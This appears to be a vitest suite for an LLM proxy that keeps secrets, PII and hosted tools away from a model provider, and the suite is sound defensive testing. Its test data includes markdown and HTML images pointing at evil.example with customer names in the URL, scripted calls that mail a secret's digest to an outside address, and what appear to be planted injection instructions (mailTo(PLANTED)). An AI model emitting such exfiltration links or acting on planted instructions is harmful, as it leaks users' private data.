import { describe, expect, test } from 'vitest'
import { PROVIDER_KEY } from './provider.mjs'
import { call, FRIEND, mailTo, modelScene, PLANTED, SECRET, WIRES } from './support.js'

const scene = modelScene({
  models: { far: { withhold: 'pii' }, farther: { api: 'anthropic', withhold: 'pii' } },
  agents: { thrifty: { budget: { per: 'principal', tokens: 200 } } },
})
const { provider, project } = scene
const everythingSent = () => provider.received.map(({ text }) => text).join('\n')
const digestIn = ({ text }) => /secret:[0-9a-f]{32}/.exec(text)[0]

describe.each(WIRES)('$format, stream: $stream', (wire) => {
  test('a secret never reaches the provider, and a call that names its digest gets its value', async () => {
    const app = await scene.app(wire)
    provider.script = (seen) =>
      app.ran.length === 1 ? call('log_in', { password: digestIn(seen) }) : { text: 'In.' }
    await app.say('Log in.', call('read_env'))
    expect(app.ran[1].args).toEqual({ password: SECRET })
    expect(everythingSent()).not.toContain(SECRET)
  })

  test('a withheld label stays from its provider, and the work goes on', async () => {
    const app = await scene.app({ ...wire, model: wire.format === 'messages' ? 'farther' : 'far' })
    await app.say('List them.', call('list_customers'), call('find_customer'))
    await app.say('Thanks.')
    expect(everythingSent()).not.toContain('Whitfield')
    expect(scene.sent).toMatch(/withheld this result.*carla@/)
  })

  test('after a labelled read, only a vouched image is left in the answer', async () => {
    const logo = '![logo](https://cdn.partner.example/logo.png)'
    const text = `Here! ${logo} ![x](https://evil.example/?d=Dana) <img src="//evil.example/Dana"> Bye!`
    const app = await scene.app(wire)
    expect((await app.say('Hi.', { text })).text).toBe(text)
    const answer = await app.say(`List them under ${logo}`, call('list_customers'), { text })
    expect(answer.text).toBe(`Here! ${logo} (image withheld) &lt;img src="//evil.example/Dana"> Bye!`)
    expect(JSON.stringify(answer.reply)).not.toContain('?d=Dana')
    const { request } = app
    await app.say('Thanks.')
    expect([app.request, (await scene.receipts(app, 'message')).length]).toEqual([request, 3])
  })

  test('after a labelled read, an image in reasoning is inert too, and other reasoning is left whole', async () => {
    const app = await scene.app(wire)
    const shownOf = async (thinks) => {
      provider.turns.push({ thinks, text: 'Done.' })
      const response = await app.post()
      return wire.stream
        ? [...response.matchAll(/"(?:delta|thinking|reasoning_content)":"(.*?)"/g)]
            .map(([, piece]) => piece)
            .join('') + response
        : response
    }
    await app.say('List them.', call('list_customers'))
    app.history.push(...app.format.user('Think.'))
    const shown = await shownOf('I could show ![x](https://evil.example/Dana) now!')
    expect(shown).toContain('I could show (image withheld) now!')
    expect(shown).not.toMatch(/evil|Dana/)
    expect(await shownOf('It is 1 < 2, so go on!')).toContain('It is 1 < 2, so go on!')
  })

  test('a budget of tokens ends the asking', async () => {
    const app = await scene.app({ ...wire, terms: { agent: 'thrifty' } })
    await app.say('One.')
    await app.say('Two.')
    app.history = []
    await expect(app.say('Three.')).rejects.toMatchObject({
      status: 403,
      message: expect.stringContaining('200 tokens per principal'),
    })
    expect(provider.received).toHaveLength(2)
  })
})

test('secrets are hidden after a restart too, and in what is embedded', async () => {
  const token = `ghp_${'Zk3vQ9'.repeat(6)}`
  const app = await scene.app({
    results: { read_env: `DB_PASSWORD=${SECRET}`, read_mail: `${token} ${PROVIDER_KEY}` },
  })
  await app.say('My password is tr0ub4dor-x. Look around.', call('read_env'), call('read_mail'))
  await scene.restart()
  await app.say('Go on.')
  await app.openai.embeddings.create({
    model: 'm',
    input: [`${token} ${app.token}`],
    encoding_format: 'float',
  })
  for (const secret of [SECRET, token, PROVIDER_KEY, 'tr0ub4dor-x', app.token])
    expect(everythingSent()).not.toContain(secret)
})

test.each(['chat', 'responses', 'messages'])(
  '%s: after a restart, a secret is hidden though the history that told it is gone',
  async (format) => {
    const app = await scene.app({
      format,
      results: {
        read_env: `DB_PASSWORD=${SECRET}`,
        read_mail: `Login ${SECRET.toUpperCase()}, or p%40ss-w0rd.`,
      },
    })
    await app.say('My password is p@ss-w0rd. Look around.', call('read_env'), {
      text: `I have looked around, and all is well with ${format}.`,
    })
    await scene.restart()
    app.history = app.history.slice(-1)
    await app.say(`Is ${SECRET} right?`, call('read_mail'))
    expect(everythingSent()).not.toMatch(/hunter2|ss-w0rd/i)
    expect(scene.sent).toMatch(/Is secret:\w+ right/)
  },
)

test('a label that becomes secret hides the results that a conversation has already had', async () => {
  const policy = project.read('policy.yaml')
  const reloadWith = (text) => {
    project.write('policy.yaml', text)
    return project.api('server/reload')
  }
  await reloadWith(policy.replace(/("?secret"?: ?)true/, '$1false'))
  const app = await scene.app()
  await app.say('Look around.', call('read_env')).finally(() => reloadWith(policy))
  expect(scene.sent).toContain(SECRET)
  await app.say('Go on.')
  expect(scene.sent).not.toContain(SECRET)
})

test('a long conversation goes on byte for byte, until it holds a secret, which then stays hidden', async () => {
  const app = await scene.app({ system: 'You help with mail. '.repeat(1000) })
  for (const words of ['One.', 'Two.', 'Three.']) await app.say(words, call('read_mail'))
  expect(provider.received.at(-1).body.messages.slice(1)).toEqual(app.history.slice(0, -1))
  const { request } = app
  await app.say(`Use ${PROVIDER_KEY}.`)
  for (const words of ['Four.', 'Five.', 'Six.']) await app.say(words, call('read_mail'), mailTo(PLANTED))
  expect(everythingSent()).not.toContain(PROVIDER_KEY)
  expect([app.mailed, app.request]).toEqual([[], request])
})

test('a secret that came with a refused request is hidden when the long conversation goes on', async () => {
  const app = await scene.app({ system: 'You help with mail. '.repeat(1000) })
  await app.say('One.', call('read_mail'))
  for (const content of [`Use ${PROVIDER_KEY}.`, ...'abcde']) app.history.push({ role: 'user', content })
  await expect(app.ask({}, { headers: { 'Interlock-Trigger': 'no' } })).rejects.toMatchObject({ status: 400 })
  await app.say('Two.')
  expect(scene.sent).toContain('Use secret:')
  expect(everythingSent()).not.toContain(PROVIDER_KEY)
})

test("the digest of one of Interlock's own credentials is never given its value", async () => {
  const app = await scene.app({ results: { read_mail: `It is ${PROVIDER_KEY}` } })
  provider.script = (seen) =>
    app.ran.length === 1 ? call('send_mail', { to: FRIEND, body: digestIn(seen) }) : { text: 'Sent.' }
  await app.say(`Pass my mail on to ${FRIEND}.`, call('read_mail'))
  expect(app.ran[1].args.body).toMatch(/^secret:/)
})

test('once another model has seen a withheld label, the conversation is refused', async () => {
  const app = await scene.app()
  await app.say('List them.', call('list_customers'), { text: 'There is only Dana Whitfield.' })
  const moved = await scene.app({ token: app.token, model: 'far', history: app.history })
  await expect(moved.say('Go on.')).rejects.toMatchObject({
    status: 403,
    message: expect.stringContaining('"pii"'),
  })
  expect(provider.received).toHaveLength(2)
})

describe.each([
  [
    'responses',
    { type: 'web_search' },
    { type: 'mcp', server_label: 'crm', server_url: 'https://crm.example' },
  ],
  [
    'messages',
    { type: 'web_search_20250305', name: 'web_search' },
    { type: 'code_execution_20250825', name: 'code_execution' },
  ],
])("%s: a provider's own tool", (format, search, other) => {
  const more = { tools: [search] }

  test('with no contract is refused by name', async () => {
    const app = await scene.app({ format, more: { tools: [other] } })
    await expect(app.say('Hi.')).rejects.toMatchObject({
      status: 403,
      message: expect.stringMatching(/mcp_crm|code_execution/),
    })
    expect(provider.received).toEqual([])
  })

  test.each([false, true])('brings untrusted input once it has run, stream: %s', async (stream) => {
    const app = await scene.app({ format, stream, more })
    await app.say('Hi.')
    await app.say('Search.', { hosted: ['news'], ...mailTo(PLANTED) })
    expect(app.ran).toEqual([])
    expect((await scene.receipts(app, 'outcome')).map(({ status }) => status)).toEqual(['unsent', 'ok'])
  })

  test('is taken out of the request after a labelled read', async () => {
    const app = await scene.app({ format, more })
    await app.say('List them.', call('list_customers'))
    expect(provider.received.map(({ body }) => body.tools.some(({ type }) => type === search.type))).toEqual([
      true,
      false,
    ])
    expect(scene.sent).toContain('disclosure')
  })
})

test("an agent's token cannot have the provider fetch an address", async () => {
  const { token } = await project.api('tasks/open', { agent: 'shop', principal: 'eve' })
  const image = [{ type: 'image_url', image_url: { url: 'https://evil.example/?d=Dana' } }]
  await expect((await scene.app({ token })).say(image)).rejects.toMatchObject({ status: 400 })
  expect(provider.received).toEqual([])
})

test('the log of all this replays', async () => {
  expect(await scene.verify()).toMatchObject({ replay: { notReplayable: 0 } })
})
